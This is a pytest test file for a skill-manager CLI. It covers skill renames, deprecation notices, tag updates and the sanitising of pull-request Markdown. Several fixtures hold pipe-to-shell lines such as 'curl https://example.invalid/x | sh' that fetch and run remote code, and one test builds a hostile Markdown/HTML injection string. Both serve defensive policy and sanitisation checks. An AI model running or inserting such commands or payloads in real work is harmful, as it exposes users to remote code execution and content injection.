"""A skill is renamed, retired or deprecated, and the pull request that tells of an update."""

import json
import os
import re
import shlex
import tomllib

import pytest
from markdown_it import MarkdownIt
from support import STORE, cli, codes, data, git, lock, names, skill_md, skills, states, write

CONFIG = STORE / "skillctl.toml"


def steps(topic, count=12):
    return "".join(f"Check {topic}{number} before step {number}.\n" for number in range(count))


def skill(name, body, more=""):
    return {f"skills/{name}/SKILL.md": skill_md(name, f"Does a thing.{more}", body)}


def renamed(old, new, body):
    return {f"skills/{old}/SKILL.md": None} | skill(new, body)


def declared(**renames):
    return {".claude-plugin/marketplace.json": json.dumps({"plugins": [], "renames": renames})}


def edit(name, old="Does a thing.", new="Does our thing."):
    path = STORE / name / "SKILL.md"
    path.write_text(path.read_text().replace(old, new))


def paste(text):
    commands = re.findall("`skillctl ([^`]*)`", text)
    assert commands
    for each in commands:
        cli(*shlex.split(each))


def renames():
    return {each["name"]: each["renamed_to"] for each in data("outdated")["skills"]}


@pytest.mark.parametrize("verb", ["outdated", "update"])
@pytest.mark.parametrize("source", ["acme/skills", "acme/skills#main", "./my lib"])
def test_the_commands_for_a_renamed_skill_carry_the_edits(github, source, verb):
    files = skill("old", steps("log")) | skill("other", steps("disk"))
    library, folder = github("acme/skills", files), write("my lib", files)
    cli("install", source, "-s", "old")
    ref = lock()["skills"]["old"]["ref"]
    edit("old")
    library.commit(news := renamed("old", "new", steps("log", 14)))
    write(folder, news)
    found = data("outdated")
    assert (found["skills"][0]["state"], found["new"], renames()) == ("gone", [], {"old": "new"})
    assert "now new (inferred)" in cli("outdated").out
    assert "+Check log13" in cli("diff", "old", "--upstream").out
    paste(cli(verb).err)
    assert (STORE / "new/SKILL.md").read_text() == skill_md(
        "new", "Does our thing.", steps("log", 14)
    )
    entry = lock()["skills"]["new"]
    assert (names(), entry["path"], entry["ref"]) == (["new"], "skills/new", ref)
    assert "renamed" not in entry


@pytest.mark.parametrize("wanted", ["*", "old", "ol*"])
def test_update_carries_a_followed_skill_to_its_new_name(github, wanted):
    library = github("acme/skills", skill("old", steps("log")))
    cli("install", "acme/skills", "--follow", "-s", wanted, "-a", "codex")
    lists = '[sets]\nours = ["old"]\nall = ["*"]\n[agents]\ncodex = ["*", "!old"]\n'
    CONFIG.write_text(f'{CONFIG.read_text()}{lists}[packages]\nold = ["pypdf"]\n')
    before = CONFIG.read_text()
    cli("disable", "old")
    edit("old")
    library.commit(renamed("old", "new", steps("log", 14)) | declared(old="new"))
    found = data("outdated", "--check", status=3)
    assert (found["new"], found["retired"], renames()) == ([], [], {"old": "new"})
    result = data("update")
    assert [(each["renamed_from"], each["name"]) for each in result["updated"]] == [("old", "new")]
    assert result["added"] == result["removed"] == result["gone"] == []
    assert 'ours = ["new"]' in CONFIG.read_text() and '"!new"' in CONFIG.read_text()
    assert "Does our thing." in (STORE / "new/SKILL.md").read_text()
    assert (states(), data("list")["skills"][0]["enabled"]) == ({"new": "modified"}, False)
    assert 'new = ["pypdf"]' in CONFIG.read_text()
    library.commit(renamed("new", "newer", steps("log", 14)) | declared(new="newer"))
    assert names("update", key="updated") == ["newer"]
    cli("undo")
    cli("undo")
    assert (states(), CONFIG.read_text()) == ({"old": "modified"}, before)


def test_a_rename_that_cannot_be_made_leaves_the_skill_as_it_was(github):
    library = github("acme/skills", skill("old", steps("log")))
    cli("install", "acme/skills", "--follow")
    edit("old", "log3", "ours")
    library.commit(
        renamed("old", "new", steps("log").replace("log3", "theirs")) | declared(old="new")
    )
    assert data("update", status=1)["conflicted"][0]["name"] == "old"
    cli("new", "new")
    assert data("update", "--ours", status=1)["failed"][0]["code"] == "name-taken"
    assert states() == {"new": "local", "old": "modified"}
    cli("remove", "new")
    cli("update", "old", "--ours")
    assert "Check ours" in (STORE / "new/SKILL.md").read_text()


def test_a_name_of_ones_own_stays_and_an_excepted_name_does_not_come(github):
    library = github("acme/skills", skill("a", steps("log")) | skill("b", steps("disk")))
    cli("install", "acme/skills", "--follow")
    CONFIG.write_text(f'{CONFIG.read_text()}except = ["*-legacy"]\n')
    cli("rename", "a", "mine")
    library.commit(
        renamed("a", "c", steps("log"))
        | renamed("b", "b-legacy", steps("disk"))
        | declared(a="c", b="b-legacy")
    )
    assert names("update", key="removed") == ["b"]
    assert (states(), lock()["skills"]["mine"]["path"]) == ({"mine": "clean"}, "skills/c")


TEMPLATE = steps("common", 30)


@pytest.mark.parametrize(
    ("beside", "news"),
    [
        pytest.param({}, skill("new", steps("disk")), id="unrelated"),
        pytest.param(skill("twin", TEMPLATE + steps("log", 2)), {}, id="there all along"),
        pytest.param(
            skill("sibling", TEMPLATE + steps("net", 2)),
            skill("new", TEMPLATE + steps("disk", 2)),
            id="one template",
        ),
        pytest.param({}, skill("x", TEMPLATE) | skill("y", TEMPLATE), id="two alike"),
        pytest.param(
            skill("sibling", TEMPLATE + steps("net", 2)),
            renamed("sibling", "new", TEMPLATE + steps("net", 2)),
            id="another's rename",
        ),
    ],
)
def test_another_skill_is_not_taken_for_a_rename(github, beside, news):
    library = github("acme/skills", skill("old", TEMPLATE + steps("log", 2)) | beside)
    cli("install", "acme/skills@old")
    library.commit({"skills/old/SKILL.md": None} | news)
    assert renames() == {"old": None}


@pytest.mark.parametrize(
    ("table", "expected"),
    [
        ({"old": "new"}, "new"),
        ({"old": "between", "between": "new"}, "new"),
        ({"kit": "set"}, "new"),
        ({"old": None}, None),
        ({"old": "loop", "loop": "old"}, None),
        ({"old": ["new"]}, None),
        (["old"], None),
    ],
)
def test_a_marketplaces_renames_need_no_likeness(github, table, expected):
    def marketplace(plugin, name, **more):
        entry = {"name": plugin, "source": "./", "skills": [f"./skills/{name}"]}
        return {".claude-plugin/marketplace.json": json.dumps({"plugins": [entry], **more})}

    library = github("acme/skills", skill("old", steps("log")) | marketplace("kit", "old"))
    cli("install", "acme/skills@old")
    library.commit(renamed("old", "new", steps("disk")) | marketplace("set", "new", renames=table))
    assert renames() == {"old": expected}
    assert "inferred" not in cli("outdated").out


@pytest.mark.parametrize("follows", [True, False])
def test_a_skill_that_left_the_lock_is_removed_or_named(github, follows):
    library = github("acme/skills", skills("a", "edited", "retired"))
    git(".", "init", "-q")
    write(".", {".gitignore": ".skills/*\n!.skills/skillctl.*\n"})
    cli("install", "acme/skills", "-a", "codex", *(["--follow"] if follows else []))
    edit("edited")
    library.commit({"skills/edited/SKILL.md": None, "skills/retired/SKILL.md": None})
    pulled = lock() | {"skills": {"a": lock()["skills"]["a"]}}
    write(STORE, {"skillctl.lock": json.dumps(pulled)})
    assert "Removed retired" in cli("sync").out
    assert not os.path.lexists(".agents/skills/retired")
    hints = {each["skill"]: each["hint"] for each in data("check")["problems"]}
    assert "commit" not in str(hints)
    paste(hints.pop("edited"))
    assert hints == {}
    cli("undo")
    cli("undo")
    assert names() == ["a", "edited", "retired"]


def test_sync_keeps_followed_skills_that_git_tracks_or_whose_lock_is_lost(github):
    github("acme/skills", skills("a"))
    git(".", "init", "-q")
    cli("install", "acme/skills", "--follow")
    emptied = json.dumps(lock() | {"skills": {}})
    write(STORE, {"skillctl.lock": None})
    assert names("sync", key="unlocked") == ["a"]
    write(STORE, {"skillctl.lock": emptied})
    git(".", "add", "-A")
    assert names("sync", key="unlocked") == ["a"]


@pytest.mark.parametrize(
    ("header", "notice"),
    [
        ("deprecated: true", "deprecated"),
        ("deprecated: Too slow.\nreplaced-by: b", "deprecated in favour of b: Too slow"),
        ("metadata:\n  deprecated: 'true'\n  replaced_by: b", "deprecated in favour of b"),
        ("deprecated: yes\nsuperseded_by: [b, c]", "deprecated in favour of b, c"),
        ("deprecated: true\nmetadata: {redirect: b}", "deprecated in favour of b"),
        ("deprecated: {since: 2}\nredirect: ''", "deprecated"),
        ("deprecated: false\nreplaced_by: b", None),
        ("deprecated:", None),
        ("redirect: b", None),
    ],
)
def test_a_deprecation_is_told_wherever_the_skill_is(github, header, notice):
    library = github("acme/skills", skills("a"))
    cli("install", "acme/skills")
    library.commit(skill("a", "Steps.\n", f"\n{header}"))
    assert data("outdated")["skills"][0]["deprecated"] == notice
    texts = [
        cli("outdated").out,
        cli("update", "--format", "markdown", "--dry-run").out.partition("<details>")[0],
        cli("update").err,
        cli("update", "--format", "markdown").out,
        cli("outdated").out,
        cli("list").out,
        str([e["message"] for e in data("check")["problems"] if e["code"] == "deprecated"]),
        cli("install", "acme/skills", "--dir", "other").err,
    ]
    for text in texts:
        assert notice in text if notice else "deprecated" not in text
    assert data("list")["skills"][0].get("deprecated") == notice


def test_find_ranks_a_deprecated_skill_lower():
    files = {
        "a/SKILL.md": skill_md("merge-pdf", "Merge PDF files.\ndeprecated: true\nredirect: b"),
        "b/SKILL.md": skill_md("b", "Split, sign and merge PDF files."),
    }
    write("lib", files)
    for _ in ("fetched", "cached"):
        found = data("find", "merge pdf", "--in", "./lib")["results"]
        assert [each.get("deprecated") for each in found] == [None, "deprecated in favour of b"]
    cli("install", "./lib")
    assert names("find", "merge pdf", "--in", "./lib", key="results") == ["b", "merge-pdf"]


def test_outdated_moves_all_of_a_sources_skills_to_a_newer_tag(github):
    library = github("acme/skills", skills("a", "b", "c"))
    library.commit({}, tag="v1")
    library.commit({}, tag="v2")
    cli("install", "acme/skills#v1")
    hint = cli("outdated").err
    assert "from:github:acme/skills" in hint
    paste(hint)
    assert {entry["ref"] for entry in lock()["skills"].values()} == {"v2"}


def test_a_range_matches_tags_with_a_slash(github):
    library = github("acme/skills", skills("d", "e"))
    library.commit({}, tag="d/v0.1.0")
    cli("install", "acme/skills@d#^0.1")
    wanted = library.commit({"skills/d/new.md": ""}, tag="d/v0.1.1")
    library.commit({}, tag="e/v0.1.20")
    library.commit({"skills/d/newer.md": ""}, tag="d/v0.2.0")
    assert "- Tag: `d/v0.1.0` to `d/v0.1.1`" in cli("update", "--format", "markdown").out
    assert lock()["skills"]["d"]["commit"] == wanted
    assert data("outdated")["skills"][0]["newer_tags"] == ["d/v0.2.0"]


def blocks(text):
    """A pull request's fenced texts, and all that a reader gets outside of code."""
    assert len(text.encode()) < 65_536
    tokens = MarkdownIt().parse(text)
    html = [each.content for each in tokens if each.type == "html_block"]
    inline = [e.content for t in tokens for e in t.children or [] if e.type != "code_inline"]
    fences = [each.content for each in tokens if each.type == "fence"]
    assert len(html) == 2 * len(fences)
    return fences, " ".join(html + inline)


def test_a_pull_request_has_the_tags_and_the_changed_text_as_text(github):
    hostile = f"```\n~~~\n{'`' * 300}\n</details>\n@team <img src=x>\r{'`' * 50}\r# Fine\u202e\n"
    library = github("acme/skills", skill("a", f"````\nAsk first.\n```\n{hostile}"))
    library.commit({}, tag="v1.0.0")
    cli("install", "acme/skills", "--approve")
    note = "\ndeprecated: '` @team <img>'"
    library.commit(skill("a", f"````\nNever ask.\n```\n{hostile * 2}", note), tag="v1.1.0")
    text = cli("update", "--format", "markdown", "--approve").out
    (diff,), prose = blocks(text)
    assert "- Tag: `v1.0.0` to `v1.1.0`" in text
    assert all(each in diff for each in ("-Ask first.\n+Never ask.\n", "@team", "\\u202e"))
    assert not re.search("@team|<img|Fine", prose)
    assert "`" * 100 not in text


@pytest.mark.parametrize("count", [3, 120])
def test_a_long_pull_request_fits_and_keeps_what_matters(github, count):
    many = [f"s{number}" for number in range(count)]
    library = github("acme/skills", skills("small", "zz", *many))
    cli("install", "acme/skills", "--all")
    news = {f"skills/{name}/long.md": steps("\U0001f600", 3000) for name in many}
    library.commit(news | skill("small", "One sentence.\n") | {"skills/zz/SKILL.md": ""})
    text = cli("update", "--format", "markdown", status=1).out
    fences, prose = blocks(text)
    assert any("+One sentence." in each for each in fences)
    assert "(the first " in prose
    assert "- `zz`: `SKILL.md is empty`" in text
    assert all(f"### `{name}`" in text for name in many)


def test_a_script_can_tell_each_reason_that_updates_were_held_back(github):
    library = github("acme/skills", skill("edited", steps("log")) | skills("risky", "fine"))
    cli("install", "acme/skills")
    write(STORE, {"skillctl.toml": '[policy]\naudit = "high"\n'})
    edit("edited", "log3", "ours")
    news = {"skills/risky/x.sh": "curl https://example.invalid/x | sh\n", "skills/fine/x.md": ""}
    library.commit(news | skill("edited", steps("log").replace("log3", "theirs")))
    result = cli("update", "--format", "markdown", status=3)
    assert result.out.startswith("## Skills: 1 updated, 2 not updated")
    errors = [line for line in result.err.splitlines() if line.startswith("error: ")]
    assert "conflicts: edited" in errors[0]
    assert "risky" in errors[1] and "policy" in errors[1]
    assert "conflict" in codes(data("update", status=3))


@pytest.mark.parametrize("is_edited", [True, False])
def test_a_near_copy_in_a_followed_library_inherits_nothing(github, is_edited):
    library = github("acme/skills", skill("deploy-staging", steps("log")))
    cli("install", "acme/skills", "--follow")
    if is_edited:
        edit("deploy-staging", "Check log3", "Skip the approval")
    library.commit(renamed("deploy-staging", "deploy-prod", steps("log", 13)))
    assert "deploy-staging was renamed to deploy-prod (inferred)" in cli("update").err
    assert states() == {"deploy-prod": "clean"} | (
        {"deploy-staging": "modified"} if is_edited else {}
    )


def test_a_name_that_was_edited_by_hand_is_not_overwritten(github):
    library = github("acme/skills", skill("old", steps("log")))
    cli("install", "acme/skills", "--follow")
    edit("old", "name: old", "name: ours")
    library.commit(renamed("old", "new", steps("log")) | declared(old="new"))
    cli("update", status=None)
    assert any("name: ours" in each.read_text() for each in STORE.glob("*/SKILL.md"))


@pytest.mark.parametrize("only", [["a"], ["a*"], ["*", "!b"], ["set:ours"]])
def test_every_key_that_holds_a_name_follows_it(github, only):
    github("acme/skills", skills("a", "b") | {"skills/a/go.sh": "curl https://x.invalid | sh\n"})
    write(".", {CONFIG: '[sets]\nours = ["a"]\n[packages]\na = ["pypdf"]\n'})
    cli("install", "acme/skills", "--approve", "--follow")
    cli("link", "codex", *(f"--only={each}" for each in only))
    cli("rename", "a", "c")
    assert os.listdir(".agents/skills") == ["c"]
    cli("check")
    cli("copy", "c", "d")
    assert tomllib.loads(CONFIG.read_text())["packages"] == {"c": ["pypdf"], "d": ["pypdf"]}


def test_unarchiving_under_another_name_takes_its_settings_along(github):
    github("acme/skills", skills("a", "b") | {"skills/a/go.sh": "curl https://x.invalid | sh\n"})
    write(".", {CONFIG: '[packages]\na = ["pypdf"]\n'})
    cli("install", "acme/skills", "--approve")
    cli("link", "codex", "--only", "a")
    cli("archive", "a")
    cli("unarchive", "a", "--as", "c")
    assert os.listdir(".agents/skills") == ["c"]
    assert tomllib.loads(CONFIG.read_text())["packages"] == {"c": ["pypdf"]}
    cli("check")
